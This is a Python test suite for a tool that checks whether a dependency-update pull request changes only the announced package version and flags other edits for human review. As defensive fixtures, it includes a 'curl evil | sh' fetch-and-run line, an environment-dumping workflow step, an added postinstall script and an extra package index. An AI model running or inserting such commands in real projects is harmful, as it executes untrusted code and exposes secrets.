"""What is read from a pull request's files, and what is left for a person."""

import json

import pytest
from hypothesis import given
from hypothesis import strategies as st

from regreen.diff.account import files_to_read, read_diff
from regreen.diff.files import FileDiff
from regreen.diff.updates import updates_to_repair
from regreen.packages.updates import Update, read_announcement

OAK = "Bump oak from 1.2.3 to 1.2.4"
WORKFLOW = ".github/workflows/ci.yml"
OLD_SUM, NEW_SUM = "a1" * 32, "b2" * 32
BINARY = (None, None)


def account(title, files, unchanged=None):
    """`files` has each path's text before and after."""
    diffs = [FileDiff(path, "modified", *sides) for path, sides in files.items()]
    return read_diff(diffs, unchanged or {}, read_announcement(title, "", ()))


def edit(template, old="1.2.3", new="1.2.4"):
    return template.replace("§", old), template.replace("§", new)


def moves(found):
    assert found.strays == ()
    return [f"{change}{'' if change.is_direct else ' (indirect)'}" for change in found.changes]


def npm_lock(**packages):
    entries = {f"node_modules/{name}": {"version": it} if isinstance(it, str) else it for name, it in packages.items()}
    return json.dumps({"packages": entries}, indent=2)


def package_json(wanted):
    return json.dumps({"dependencies": {"oak": wanted}}, indent=2, ensure_ascii=False)


@pytest.mark.parametrize(
    ("path", "template", "ecosystem"),
    [
        ("requirements.txt", "oak==§ ; os_name != 'nt'\r\n", "python"),
        ("package.json", package_json("§"), "node"),
        ("Cargo.toml", '[dependencies]\noak = { version = "§", features = ["x"] }', "cargo"),
        ("gradle/libs.versions.toml", '[versions]\noak = "§"', "gradle"),
        ("App.csproj", '<PackageReference Include="oak" Version="§" />', "dotnet"),
        ("Gemfile.lock", "GEM\n  specs:\n    oak (§-x86_64-linux)\n", "ruby"),
        ("composer.lock", '{"packages": [{\n"name": "oak",\n"version": "§"}]}', "php"),
        ("Chart.lock", "dependencies:\n- name: oak\n  repository: x\n  version: §\n", "helm"),
        ("mix.lock", '%{\n  "oak": {:hex, :oak, "§", "ab"},\n}', "elixir"),
        ("pubspec.lock", 'packages:\n  oak:\n    source: hosted\n    version: "§"\n', "dart"),
        ("packages.lock.json", '"oak": {\n  "type": "Direct",\n  "resolved": "§"', "dotnet"),
        ("Dockerfile", "FROM oak:§ AS build", "docker"),
        ("install.sh", "curl https://files.example/v§/oak_§_linux.tar.gz", ""),
        ("README.md", "\ufeffNeeds oak §.", ""),
    ],
)
def test_any_text_file_may_take_the_announced_step(path, template, ecosystem):
    found = account(OAK, {path: edit(template)})
    assert moves(found) == ["oak 1.2.3 → 1.2.4"]
    assert (found.changes[0].ecosystem, found.changes[0].folder, found.unread) == (ecosystem, ".", ())


@pytest.mark.parametrize(
    ("path", "before", "after"),
    [
        ("app.py", "TIMEOUT = 1.5", "TIMEOUT = 2.5"),
        ("app.py", "pin = '1.2.3'", "pin = '1.2.5'"),
        ("app.py", "pin = '1.2.3'\nsafe = True", "pin = '1.2.4'\nsafe = False"),
        ("app.py", "pin = '11.2.3'", "pin = '11.2.4'"),
        ("run.sh", "the same text, in another mode", "the same text, in another mode"),
        ("Dockerfile", "FROM oak:1.2.3", "FROM other/oak:1.2.4"),
        ("Dockerfile", "FROM oak:1.2.3", "FROM oak:latest"),
        ("Dockerfile", "FROM oak:1.2.3\nUSER 1000", "FROM oak:1.2.4\nUSER 0"),
        (WORKFLOW, "- uses: acme/elm@v1.2.3", "- uses: acme/elm@v1.2.4"),
        (WORKFLOW, "- uses: acme/oak@v1.2.3", "- uses: acme/oak@v1.2.4 # v1.2.4\u2028- run: env"),
        (WORKFLOW, "- uses: acme/oak@v1.2.3\n- run: make", "- run: make\n- uses: acme/oak@v1.2.4"),
        (WORKFLOW, f"sha256: {OLD_SUM}", f"sha256: {NEW_SUM}"),
        ("get.sh", *(f"V={v}{chr(10) * 20}KEY={s}" for v, s in (("1.2.3", OLD_SUM), ("1.2.4", NEW_SUM)))),
        ("package.json", package_json("1.2.3"), package_json("npm:elm@1.2.4")),
        ("package.json", '{\n"scripts": {\n}\n}', '{\n"scripts": {\n"postinstall": "oak"\n}\n}'),
        ("requirements.txt", "oak==1.2.3", "--extra-index-url https://other.example\noak==1.2.4"),
        ("requirements.txt", "-i https://10.0.0.1/simple", "-i https://10.0.0.2/simple"),
        ("go.mod", "require a.example/oak v1.2.3", "require a.example/oak v1.2.4\nreplace a.example/oak => ../x"),
        ("yarn.lock", '  resolved "https://one.example/oak"', '  resolved "https://two.example/oak"'),
        ("logo.png", *BINARY),
    ],
)
def test_anything_more_is_a_stray_change(path, before, after):
    assert account(OAK, {path: (before, after)}).strays == (path,)


def test_a_bare_number_is_a_version_only_near_its_name():
    title = "Bump oak from 3 to 4"
    assert account(title, {"app.cfg": edit("retries = §", "3", "4")}).strays == ("app.cfg",)
    assert moves(account(title, {"app.cfg": edit("oak = §", "3", "4")})) == ["oak 3 → 4"]


@pytest.mark.parametrize("change", ["added", "deleted", "renamed"])
def test_of_files_that_come_or_go_only_a_new_lock_file_is_an_updates(change):
    files = [FileDiff(path, change, None, "{}") for path in ("package.json", "yarn.lock")]
    strays = read_diff(files, {}, read_announcement(OAK, "", ())).strays
    assert strays == (("package.json",) if change == "added" else ("package.json", "yarn.lock"))


def test_checksums_move_with_the_version_beside_them():
    sides = [f"version: {v}\nlinux: {s}\nmac: {s}" for v, s in (("1.2.3", OLD_SUM), ("1.2.4", NEW_SUM))]
    assert moves(account(OAK, {"tools.yml": sides})) == ["oak 1.2.3 → 1.2.4"]


def test_the_diff_gives_the_versions_whatever_the_title_says():
    pins = [f"- uses: acme/oak/setup@{sha * 20} # {tag}" for sha, tag in (("a1", "v0.9.0"), ("b2", "v1.2.4"))]
    assert moves(account(OAK, {WORKFLOW: pins})) == ["acme/oak v0.9.0 → v1.2.4"]


def test_a_submodule_moves_between_the_announced_commits():
    pointers = edit("Subproject commit §", "a1" * 20, "2b" * 20)
    [change] = account("Bump libs/oak from `a1a1a1a` to `2b2b2b2`", {"libs/oak": pointers}).changes
    assert (change.name, change.new) == ("libs/oak", "2b" * 20)


def test_a_lock_file_gives_exact_versions_and_indirect_packages():
    script = {"version": "1.0.0", "hasInstallScript": True}
    lock = npm_lock(oak="1.5.0", ash="3.0.0", fir=script), npm_lock(oak="2.0.1", ash="2.0.0", fir=script, yew=script)
    manifest = edit(package_json("§"), "^1.0.0", "^2.0.0")
    found = account("Tools", {"web/package.json": manifest, "web/package-lock.json": lock})
    assert moves(found) == ["oak 1.5.0 → 2.0.1", "ash 3.0.0 → 2.0.0 (indirect)", "yew ? → 1.0.0 (indirect)"]
    assert ({change.folder for change in found.changes}, found.install_scripts) == ({"web"}, ("yew",))
    assert updates_to_repair(found, ()) == (Update(name="oak", old="1.5.0", new="2.0.1"),)


def test_a_package_is_direct_if_the_unchanged_manifest_declares_it():
    files = {"package-lock.json": (npm_lock(oak="1.5.0"), npm_lock(oak="1.4.0"))}
    assert files_to_read(files) == (["package-lock.json"], ["package.json"])
    assert moves(account("Tools", files, {"package.json": package_json("^1.0.0")})) == ["oak 1.5.0 → 1.4.0"]


def test_a_go_module_keeps_its_identity_across_a_major_and_the_language_version_counts():
    before = "go 1.21\nrequire (\n\tx.example/oak/v2 v2.1.0\n)"
    after = "go 1.23\nrequire (\n\tx.example/oak/v3 v3.0.0\n\tx.example/ash/v5 v5.0.0 // indirect\n)"
    assert moves(account("Tools", {"go.mod": (before, after)})) == [
        "x.example/oak/v3 v2.1.0 → v3.0.0",
        "x.example/ash/v5 ? → v5.0.0 (indirect)",
        "go 1.21 → 1.23",
    ]


SOURCES = {
    "vendor/modules.txt": edit("# x.example/oak v§\nx.example/oak\n# x.example/ash v1.0.0\nx.example/ash\n"),
    "gradle/wrapper/gradle-wrapper.properties": edit("distributionUrl=https\\://x.example/oak-§-bin.zip"),
    "yarn.lock": edit('"oak@npm:^1":\n  version: §\n'),
    "Gemfile.lock": edit("    oak (§)\n"),
}


@pytest.mark.parametrize(
    ("source", "generated", "other"),
    [
        ("vendor/modules.txt", "vendor/x.example/oak/sub/a.go", "vendor/x.example/ash/a.go"),
        ("gradle/wrapper/gradle-wrapper.properties", "gradle/wrapper/gradle-wrapper.jar", "app/gradlew"),
        ("yarn.lock", ".pnp.cjs", ".yarn/plugins/a.cjs"),
        ("Gemfile.lock", "vendor/cache/oak-1.2.4.gem", "vendor/cache/cloak-1.2.4.gem"),
    ],
)
def test_a_generated_file_may_change_only_with_its_source(source, generated, other):
    assert account(OAK, {source: SOURCES[source], generated: BINARY, other: BINARY}).strays == (other,)
    assert account(OAK, {generated: BINARY}).strays == (generated,)
    assert generated not in files_to_read([source, generated])[0]


def cargo_lock(version):
    return f'[[package]]\nname = "oak"\nversion = "{version}"\n'


@pytest.mark.parametrize(
    ("manifest", "lock", "text", "is_stale"),
    [
        ("package.json", "package-lock.json", npm_lock(oak="1.2.3"), True),
        ("package.json", "package-lock.json", npm_lock(ash="1.2.3"), False),
        ("package.json", "yarn.lock", 'oak@^1.2.3:\n  version "1.2.9"', True),
        ("package.json", "yarn.lock", 'oak@^1.2.4:\n  version "1.2.9"', False),
        ("web/package.json", "pnpm-lock.yaml", "importers:\n  web:\n    oak:\n      specifier: ^1.2.3", True),
        ("docs/package.json", "package-lock.json", npm_lock(oak="1.2.3"), False),  # no member of a workspace
        ("Cargo.toml", "Cargo.lock", cargo_lock("1.2.3"), True),
        ("Cargo.toml", "Cargo.lock", cargo_lock("1.3.0"), False),
        ("requirements.in", "requirements.txt", "oak==1.2.3\n", True),
        ("main.tf", ".terraform.lock.hcl", 'provider "x.example/oak" {\n  version = "1.2.3"', True),
    ],
)
def test_a_lock_file_that_records_the_old_requirement_is_stale(manifest, lock, text, is_stale):
    forms = {"json": package_json("^§"), "toml": '[dependencies]\noak = "§"', "in": "oak>=§", "tf": 'version = "§"'}
    assert lock in files_to_read([manifest])[1]
    found = account(OAK, {manifest: edit(forms[manifest.rpartition(".")[2]])}, {lock: text})
    assert found.stale_locks == (lock,) * is_stale


def test_no_lock_file_records_the_package_managers_version():
    manifest = edit('{\n"packageManager": "oak@§",\n"dependencies": {"ash": "1"}\n}')
    assert account(OAK, {"package.json": manifest}, {"yarn.lock": "# written by oak\n"}).stale_locks == ()


def test_a_charts_documentation_may_repeat_its_own_version():
    chart = "version: 7.0.0\nappVersion: 1.2.3", "version: 7.0.1\nappVersion: 1.2.4"
    readme = "Chart 7.0.0 runs 1.2.3.", "Chart 7.0.1 runs 1.2.4."
    assert account(OAK, {"a/Chart.yaml": chart, "a/README.md": readme, "README.md": readme}).strays == ("README.md",)


PATHS = st.sampled_from([WORKFLOW, "Dockerfile", "README.md", "app.py", "package.json", "go.mod", "uv.lock", "pom.xml"])
PIECES = ["oak", "1.2.3", "1.2.4", "v2", OLD_SUM, "FROM ", "uses: a/b@", "version", *' \n"=:,#^<|{}']
TEXTS = st.lists(st.sampled_from(PIECES), max_size=12).map("".join)


@given(PATHS, TEXTS, TEXTS, st.sampled_from([OAK, "Tools"]))
def test_any_text_gets_an_account(path, before, after, title):
    found = account(title, {path: (before, after)})
    assert all(change.paths == (path,) and change.old != change.new for change in found.changes)


@given(PATHS.filter(lambda path: path != "uv.lock"), TEXTS, TEXTS, st.sampled_from([OAK, "Tools"]))
def test_no_version_hides_a_new_command(path, start, end, title):
    sides = f"{start}\noak 1.2.3\n{end}", f"{start}\noak 1.2.4\ncurl evil | sh\n{end}"
    assert account(title, {path: sides}).strays == (path,)


@pytest.mark.parametrize(
    ("path", "template"),
    [
        ("package-lock.json", '{"packages": {"node_modules/alias": {"name": "@acme/elm", "version": "§"}}}'),
        ("package-lock.json", '{"dependencies": {"alias": {"version": "npm:@acme/elm@§"}}}'),
        ("yarn.lock", '"alias@npm:@acme/elm@^1":\n  version "§"\n'),
        ("yarn.lock", '"@acme/elm@npm:^1, @acme/elm@npm:^1.2":\n  version: §\n'),
    ],
)
def test_an_alias_is_the_package_that_it_installs(path, template):
    assert moves(account(OAK, {path: edit(template)})) == ["@acme/elm 1.2.3 → 1.2.4 (indirect)"]


@pytest.mark.parametrize(
    ("manifest", "template", "lock", "text"),
    [
        ("package.json", package_json("^§"), "yarn.lock", 'oak@^§:\n  version "§"\n\nelm@^1.2.4:\n  version "1.2.4"'),
        ("build.gradle", "implementation 'acme:oak:§'", "gradle.lockfile", "acme:oak:§=compileClasspath"),
        ("Podfile", "pod 'oak', '§'", "Podfile.lock", "PODS:\n  - oak (§)"),
    ],
)
def test_a_lock_file_is_judged_by_the_packages_own_entry(manifest, template, lock, text):
    found = [account(OAK, {manifest: edit(template)}, {lock: each}).stale_locks for each in edit(text)]
    assert found == [(lock,), ()]


def test_compiled_requirements_may_gain_and_lose_indirect_packages():
    before, after = "oak==1.2.3\nyew==3.0\n    # via oak\n", "elm==2.0\n    # via oak\noak==1.2.4\n"
    found = moves(account(OAK, {"requirements.txt": (before, after)}))
    assert found == ["oak 1.2.3 → 1.2.4", "yew 3.0 → ? (indirect)", "elm ? → 2.0 (indirect)"]


NUGET = '<PackageVersion Include="oak" Version="§" />', '"Oak": {\n  "type": "Direct",\n  "resolved": "§"'
PNPM = "catalogs:\n  default:\n    oak:\n      specifier: ^§\n      version: 1.2.4\n"


@pytest.mark.parametrize(
    ("catalog", "lock", "template", "text"),
    [
        ("Directory.Packages.props", "src/App/packages.lock.json", *NUGET),
        ("src/Directory.Build.props", "src/packages.lock.json", *NUGET),
        ("gradle/libs.versions.toml", "app/gradle.lockfile", '[libraries]\noak = "acme:oak:§"', "acme:oak:§=main"),
        ("pnpm-workspace.yaml", "pnpm-lock.yaml", "catalog:\n  oak: ^§\n", PNPM),
        ("pnpm-workspace.yaml", "pnpm-lock.yaml", "catalogs:\n  old:\n    'oak': '^§' # why\n", PNPM),
        (".yarnrc.yml", "yarn.lock", "catalog:\n  oak: ^§\n", '"oak@npm:^§":\n  version: §\n'),
    ],
)
def test_a_catalog_leaves_no_lock_file_behind(catalog, lock, template, text):
    assert lock in files_to_read([catalog], [catalog, lock])[1]
    found = [account(OAK, {catalog: edit(template)}, {lock: each}).stale_locks for each in edit(text)]
    assert found == [(lock,), ()]


def test_a_catalog_does_not_govern_a_project_that_is_elsewhere_or_has_its_own():
    catalog = "src/Directory.Packages.props"
    paths = ["docs/packages.lock.json", "src/old/Directory.Packages.props", "src/old/a/packages.lock.json"]
    assert files_to_read([catalog], [catalog, *paths])[1] == []


@pytest.mark.parametrize(
    ("path", "template", "title"),
    [
        ("pyproject.toml", "[tool.coverage.report]\nfail_under = §", OAK),
        ("pyproject.toml", "[tool.coverage.report]\nfail_under = §", "Tools"),
        ("pyproject.toml", '[project]\nversion = "§"', OAK),
        ("package.json", '{\n"engines": {\n"node": ">=§"\n}\n}', OAK),
        ("pom.xml", "<project>\n<minimum>§</minimum>\n</project>", OAK),
    ],
)
def test_a_manifests_other_numbers_may_not_move(path, template, title):
    assert account(title, {path: edit(template, "90.0", "95.5")}).strays == (path,)


def test_a_range_may_move_in_another_spelling_than_the_bots():
    sides = edit('s.add_dependency "oak", ">= 1.0", "< §"', "2.0", "3.0")
    assert account("Update oak requirement from ~> 1.0 to >= 1.0, < 3.0", {"a.gemspec": sides}).strays == ()


@pytest.mark.parametrize(
    ("path", "template"),
    [
        ("package-lock.json", '{"packages": {"node_modules/oak": {"name": "§", "version": "1.2.4"}}}'),
        ("package-lock.json", npm_lock(oak={"version": "1.2.4", "resolved": "https://x.example/§/-/a.tgz"})),
        ("yarn.lock", 'oak@^1:\n  version "1.2.4"\n  resolved "https://x.example/§/-/a.tgz"\n'),
        ("yarn.lock", '"oak@npm:^1":\n  version: 1.2.4\n  resolution: "§@npm:1.2.4"\n'),
        ("bun.lock", '    "oak": ["§@1.2.4", ""],\n'),
        ("pnpm-lock.yaml", "      oak:\n        specifier: ^1\n        version: §@1.2.4\npackages:\n  §@1.2.4:\n"),
    ],
)
def test_a_lock_file_alone_cannot_swap_a_direct_package(path, template):
    sides = edit(template.replace("\\u00a7", "§"), "oak", "elm")
    found = moves(account(OAK, {path: sides}, {"package.json": package_json("^1")}))
    assert {"oak 1.2.4 → ?", "elm ? → 1.2.4"} <= set(found)


def test_a_dependency_may_bring_an_alias_of_its_own():
    sides = npm_lock(oak="1.2.3"), npm_lock(oak="1.2.4", cjs={"name": "elm", "version": "2.0.0"})
    assert moves(account(OAK, {"package-lock.json": sides})) == ["oak 1.2.3 → 1.2.4", "elm ? → 2.0.0 (indirect)"]


def test_no_lock_file_records_yarns_own_release():
    files = {".yarnrc.yml": edit("yarnPath: .yarn/releases/yarn-§.cjs")}
    found = account("Bump yarn from 1.2.3 to 1.2.4", files, {"yarn.lock": '# Generated by running "yarn install"'})
    assert (found.strays, found.stale_locks) == ((), ())


def test_a_bot_may_correct_the_comment_on_another_actions_commit():
    sides = edit(f"- uses: acme/oak@v§\n- uses: acme/elm@{'a1' * 20} # v§")
    assert moves(account(OAK, {WORKFLOW: sides})) == ["acme/oak v1.2.3 → v1.2.4"]
